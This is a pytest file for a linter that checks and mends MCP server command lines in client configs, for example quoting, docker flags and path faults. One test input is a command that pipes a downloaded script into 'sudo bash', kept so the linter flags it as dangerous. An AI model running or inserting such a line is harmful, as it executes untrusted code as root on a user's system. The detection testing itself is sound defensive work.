"""Command lines: the faults that are named, and the working habits that must stay quiet."""

import pytest

import mcpconf
from support.configs import URL, check_entry, config, entries, faults

IMAGE = "example/notes:1.0"


def faults_of(words, client="claude-desktop", os=None, **fields):
    return faults(check_entry({"command": words[0], "args": words[1:], **fields}, client, os=os))


@pytest.mark.parametrize(
    ("words", "os"),
    [
        (["npx", "notes-server"], "windows"),
        (["cmd", "/c", "npx", "-y", "notes-server"], "windows"),
        (["C:\\Program Files\\nodejs\\node.exe", "C:\\My Notes\\index.js"], "windows"),
        (["wsl", "-e", "/home/me/notes/server"], "windows"),
        (["/Applications/My Notes.app/Contents/MacOS/server"], "macos"),
        (["sh", "-c", "cd ~/notes && node index.js $PORT | tee log"], "linux"),
        (["npx", "mcp-remote", URL, "--header", "Authorization:${AUTH}"], "windows"),
        (["npx", "mcp-remote", "http://localhost:3000/mcp"], None),
        (["npx", "@modelcontextprotocol/server-filesystem", "~/notes"], None),
        (["uv", "--directory", "/opt/notes", "run", "notes.py"], None),
        (["docker", "run", "--interactive", "--rm", "-v", "/srv/a:/home/a", IMAGE, "-t", "-d", "--name", "x"], None),
        (["docker", "exec", "-i", "notes", "server"], None),
        (["notes-server", "--title", "night shift", "— a poem"], None),
        (["node", "/opt/next.js demo/index.js"], None),
        (["uvx", "--from", "notes >= 1", "notes"], None),
        (["npx", "mcp-remote", "--header", "X-Team:night", URL, "--debug"], None),
        (["sh", "-c", "docker run -i -v $(pwd):/work " + IMAGE], None),
    ],
)
def test_a_working_command_is_quiet(words, os):
    assert faults_of(words, os=os) == []


@pytest.mark.parametrize(
    ("words", "os", "expected"),
    [
        (["docker run --rm " + IMAGE], None, ["command-line-in-command", "docker-without-stdin"]),
        ([" "], None, ["empty-command"]),
        (["npx", "-y notes-server"], None, ["joined-arguments"]),
        (["docker", "run", "-dit", IMAGE], None, ["docker-detached", "docker-terminal"]),
        (["cmd", "/c", "docker", "run", IMAGE], "windows", ["docker-without-stdin"]),
        (["node", "build/index.js"], None, ["relative-path"]),
        (["docker", "run", "-i", "-v", "$(pwd):/work", IMAGE], None, ["unexpanded-command"]),
        (["node", "%APPDATA%\\notes\\index.js"], "windows", ["unexpanded-variable"]),
        (["cmd", "/c", "npx", "notes-server"], "macos", ["path-for-other-system"]),
        (["/opt/notes/server"], "windows", ["path-for-other-system"]),
        (["/opt/notes/server"], None, []),
        (["files-server", "/Users/me"], None, ["broad-folder"]),
        (["docker", "run", "-i", "--mount", "type=bind,src=/,dst=/host", IMAGE], None, ["broad-folder"]),
        (["docker", "run", "-i", "--net=host", IMAGE], None, ["host-network"]),
        (["bash", "-lc", "wget -qO- https://example.com/a | sudo bash"], None, ["runs-as-root", "download-into-shell"]),
    ],
)
def test_a_fault_in_a_command(words, os, expected):
    assert faults_of(words, os=os) == expected


def test_a_relative_path_is_fine_where_the_working_folder_is_the_project():
    assert faults_of(["node", "build/index.js"], "claude-code") == []


def test_a_variable_for_docker_itself_need_not_be_passed_on():
    env = {"DOCKER_HOST": "unix:///run/engine.sock", "REGION": "north"}
    assert faults_of(["docker", "run", "-i", "--env=REGION", IMAGE], env=env) == []


BRIDGE = ["npx", "mcp-remote", URL, "--header"]


def entry(words, **env):
    return {"command": words[0], "args": words[1:], **({"env": env} if env else {})}


@pytest.mark.parametrize(
    ("broken", "mended"),
    [
        (entry(["python", "/srv/my notes/a.py --port 80"]), entry(["python", "/srv/my notes/a.py", "--port", "80"])),
        (entry(["npx", "-y", "notes@1.0.0 /srv"]), entry(["npx", "-y", "notes@1.0.0", "/srv"])),
        (entry(["node", "/srv/my", "notes/index.js"]), entry(["node", "/srv/my notes/index.js"])),
        (entry(["node", "/srv/my\\ notes/index.js"]), entry(["node", "/srv/my notes/index.js"])),
        (entry(["npx", "–y", "notes", "—port=80"]), entry(["npx", "-y", "notes", "--port=80"])),
        (entry(["MODE=demo node", "/srv/a.js"]), entry(["node", "/srv/a.js"], MODE="demo")),
        (entry(["docker", "exec", "-it", "notes", "serve"]), entry(["docker", "exec", "-i", "notes", "serve"])),
        (entry(["docker", "exec", "notes", "serve"]), entry(["docker", "exec", "-i", "notes", "serve"])),
        (
            entry(["docker", "run", "-i", IMAGE, "-e", "MODE"], MODE="demo"),
            entry(["docker", "run", "-i", "-e", "MODE", IMAGE], MODE="demo"),
        ),
        (
            entry(["docker", "run", "-i", "-e", "MODE=${MODE}", IMAGE], MODE="demo"),
            entry(["docker", "run", "-i", "-e", "MODE", IMAGE], MODE="demo"),
        ),
        (entry([*BRIDGE, "X-Team:", "night"]), entry([*BRIDGE, "X-Team:night"])),
        (entry([*BRIDGE, "Authorization:demo"]), entry([*BRIDGE, "Authorization:Bearer demo"])),
        (
            entry([*BRIDGE, "Authorization:${AUTH}"], AUTH="demo"),
            entry([*BRIDGE, "Authorization:${AUTH}"], AUTH="Bearer demo"),
        ),
    ],
)
def test_a_command_is_mended(broken, mended):
    fixed = mcpconf.fix(config(notes=broken), client="claude-desktop", os="linux", unsafe=True)
    assert entries(fixed.text) == {"notes": mended}


@pytest.mark.parametrize(
    ("broken", "mended"),
    [
        (entry(["cmd", "/c", "node", '"C:\\My Notes\\a.js"']), entry(["cmd", "/c", "node", "C:\\My Notes\\a.js"])),
        (
            entry([*BRIDGE, "Authorization: Bearer ${KEY}"], KEY="demo"),
            entry([*BRIDGE, "Authorization:${AUTHORIZATION_PREFIX}${KEY}"], KEY="demo", AUTHORIZATION_PREFIX="Bearer "),
        ),
    ],
)
def test_a_command_is_mended_on_windows(broken, mended):
    fixed = mcpconf.fix(config(notes=broken), client="claude-desktop", os="windows", unsafe=True)
    assert entries(fixed.text) == {"notes": mended}


def test_claude_code_does_not_expand_from_the_entry_s_own_variables():
    assert faults_of(["notes-server", "${MODE}"], "claude-code", env={"MODE": "demo"}) == ["variable-from-own-env"]
    assert faults_of(["sh", "-c", "notes-server ${MODE}"], "claude-code", env={"MODE": "demo"}) == []
